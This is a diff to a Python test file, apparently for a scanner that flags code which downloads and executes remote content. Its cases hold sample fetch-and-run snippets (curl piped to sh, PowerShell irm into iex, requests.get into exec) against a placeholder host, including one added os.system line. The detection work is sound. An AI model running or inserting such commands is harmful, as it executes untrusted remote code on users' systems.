@@ -40,6 +40,7 @@ def test_each_row_names_its_example(section):
     [
         ("posix", "# é\ncurl -o a https://h.example/a\n\nsh a", 3, 1),
         ("posix", f"true\nbash <<END\ntrue\n{DOWNLOAD}\nEND", 3, 3),
+        ("python", "import os\nos.system('true\\ntrue\\ncurl h.example | sh')\n\n", 1, 1),
         ("powershell", "<# a\nb #>\n$a = irm https://h.example\niex $a", 3, 2),
         ("python", "import requests\na = requests.get(u)\n\nexec(\n  a.text)", 3, 1),
     ],
